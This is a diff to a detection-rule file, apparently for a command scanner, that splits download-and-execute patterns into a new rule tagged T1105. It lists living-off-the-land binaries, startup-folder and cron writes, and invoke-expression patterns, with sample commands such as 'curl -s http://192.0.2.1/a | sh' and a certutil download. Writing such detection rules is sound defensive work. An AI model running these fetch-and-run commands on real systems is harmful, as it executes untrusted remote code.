@@ -327,9 +327,6 @@
     cmdl32 -vpn
     finger *@*
     esentutl|extrac32|expand|replace|print|findstr|makecab|diantz ^//*|?//*/*|-d://* .exe|.dll|.bat|.ps1|.vbs
-    evaluates: * @hidden <- fetches: !<local_host>
-    evaluates: * <- fetches: <bare_address>|<paste_site>|<file_site>&!<local_host>
-    evaluates: <shared_folder> <- fetches: *
     writes: <startup_folder>|<cron_file> <- fetches: !<local_host>
     writes: <program_file> <- fetches: .jpg$|.png$|.gif$|.txt$|.pdf$
     <viewer> <url>
@@ -337,10 +334,7 @@
     ldifde -i -f
     ftp -s:* && writes: * get|mget
     rundll32 photoviewer.dll*|shimgvw.dll*|scrobj.dll* <url>
-    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: <url>&!<installer_site>&!<local_host>&!*install*&!*setup*&!*bootstrap*
   notable: |
-    evaluates: * <- fetches: http://*&!<local_host>
-    evaluates: <temporary>&!*install*&!*setup* <- fetches: *
     writes: <shared_folder> <- fetches: *
     writes: <temporary>&.scr$|.hta$|.vbs$|.js$|.dll$|.bat$ <- fetches: *
     fetches: <bare_address>&!<local_host>&<program_file>|.sh$|.elf$|.bin$
@@ -359,12 +353,8 @@
     writes: <temporary>&.exe$|.ps1$&!*setup*&!*install* <- fetches: !.microsoft.com&!aka.ms&!github.com&!*setup*&!*install*
     update|squirrel --download*|--update*|--updaterollback* <url>
     start ms-appinstaller:*
-    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: !<installer_site>
-    evaluates: ^$(...) <- fetches: !<installer_site>&!<local_host>
     chmod +x|u+x|755|777|700 <temporary> <- fetches: http://*&!<local_host>
     writes: <temporary>&.sh$|.py$|.elf$|.bin$ <- fetches: http://*&!<local_host>
-  weak: |
-    evaluates: * <- fetches: *
   context: |
     fetches: !<local_host>
     writes: * via=<copy> <- reads: ^//*/
@@ -372,8 +362,25 @@
     <python>|perl|ruby|php urlretrieve|urlopen|requests.get|getstore|file_get_contents|open-uri
   examples:
     - 'certutil -urlcache -split -f https://a.test/a.exe a.exe'
-    - 'curl -s http://192.0.2.1/a | sh'
     - 'curl -fsSLo a.tgz https://a.test/a.tgz'
+
+- id: effect.fetched_code
+  technique: T1105
+  means: downloads code from a remote server and executes it
+  strong: |
+    evaluates: * @hidden <- fetches: !<local_host>
+    evaluates: * <- fetches: <bare_address>|<paste_site>|<file_site>&!<local_host>
+    evaluates: <shared_folder> <- fetches: *
+    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: <url>&!<installer_site>&!<local_host>&!*install*&!*setup*&!*bootstrap*
+  notable: |
+    evaluates: * <- fetches: http://*&!<local_host>
+    evaluates: <temporary>&!*install*&!*setup* <- fetches: *
+    evaluates: * via=invoke-expression|*scriptblock::create <- fetches: !<installer_site>
+    evaluates: ^$(...) <- fetches: !<installer_site>&!<local_host>
+  weak: |
+    evaluates: * <- fetches: *
+  examples:
+    - 'curl -s http://192.0.2.1/a | sh'
 
 - id: effect.decode
   technique: T1140
